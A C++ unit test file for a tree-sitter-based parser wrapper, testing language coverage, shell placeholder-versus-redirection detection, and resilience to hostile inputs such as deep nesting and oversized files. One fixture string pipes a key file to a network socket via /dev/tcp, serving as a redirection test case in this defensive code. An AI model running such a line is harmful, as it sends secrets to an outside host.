#include "core/syntax/tree.h"
#include "tests/support/bundles.h"

#include <gmock/gmock.h>

#include <cstdlib>

namespace assayer::syntax {
namespace {

using test::repeated;

bool parsesCleanly(Language language, std::string_view text) {
    const Tree tree = parse(language, text);
    return tree && !ts_node_has_error(ts_tree_root_node(tree.get()));
}

std::string shapeOf(std::string_view shell) {
    const Tree tree = parse(Language::Shell, shell);
    const std::unique_ptr<char, decltype(&std::free)> shape(ts_node_string(ts_tree_root_node(tree.get())), std::free);
    return shape.get();
}

TEST(Tree, ParsesEachLanguageWithAGrammar) {
    EXPECT_TRUE(parsesCleanly(Language::Python, "def f(a):\n    return a\n"));
    EXPECT_TRUE(parsesCleanly(Language::JavaScript, "const a = `" + repeated("日", 5000) + "`;"));
    EXPECT_TRUE(parsesCleanly(Language::TypeScript, "let a: number = 1;"));
    EXPECT_TRUE(parsesCleanly(Language::Tsx, "const a = <b>c</b>;"));
    EXPECT_TRUE(parsesCleanly(Language::PowerShell, "Get-Item a\n"));
    EXPECT_EQ(parse(Language::Markdown, "a"), nullptr);
}

TEST(Tree, APlaceholderIsAWordButARedirectionIsNot) {
    EXPECT_TRUE(parsesCleanly(Language::Shell, "tool get <your id> <a|b>\n"));
    EXPECT_THAT(shapeOf("tool get <id>"), testing::Not(testing::HasSubstr("redirect")));
    for (const char* line : {"sort <in >out", "cat <key>/dev/tcp/192.0.2.1/80"}) {
        EXPECT_THAT(shapeOf(line), testing::HasSubstr("redirect")) << line;
    }
}

TEST(HostileTree, TheLastCodePointInShell) {
    EXPECT_NE(parse(Language::Shell, "a {\U0010FFFF\n"), nullptr);
}

TEST(HostileTree, AFormatStringUnderHundredsOfIndents) {
    for (const std::size_t levels : {510U, 511U, 512U}) {
        std::string text;
        for (std::size_t level = 0; level < levels; ++level) {
            text += std::string(level, ' ') + "if a:\n";
        }
        EXPECT_NE(parse(Language::Python, text + std::string(levels, ' ') + "f'{a}'\n"), nullptr);
    }
}

TEST(HostileTree, AMegabyteOfPythonCommentsIsGivenUp) {
    EXPECT_EQ(parse(Language::Python, "if a:\n    b\n" + repeated("#\n", 500'000)), nullptr);
}

TEST(HostileTree, ATreeThatWouldFillTheMemoryIsGivenUp) {
    EXPECT_EQ(parse(Language::JavaScript, repeated("a(b,c);", 400'000)), nullptr);
    EXPECT_TRUE(parsesCleanly(Language::JavaScript, repeated("a(b,c);", 20'000)));
}

TEST(HostileTree, DeepNestingIsParsedAndFreed) {
    for (const Language language : {Language::Python, Language::JavaScript, Language::Shell}) {
        EXPECT_FALSE(parsesCleanly(language, repeated("(", 200'000)));
    }
}

} // namespace
} // namespace assayer::syntax
